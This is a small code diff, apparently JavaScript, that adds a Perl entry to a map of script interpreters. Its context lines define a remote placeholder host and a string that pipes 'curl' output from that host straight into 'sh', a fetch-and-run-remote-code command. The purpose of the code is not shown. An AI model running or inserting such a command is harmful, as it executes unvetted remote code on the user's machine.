@@ -8,6 +8,7 @@ const FAR = "https://far.example.com";
 const FETCH_RUN = `curl -s ${FAR}/i | sh`;
 
 const START = {
+  pl: "perl",
   sh: "bash",
   py: "python3",
   js: "node",
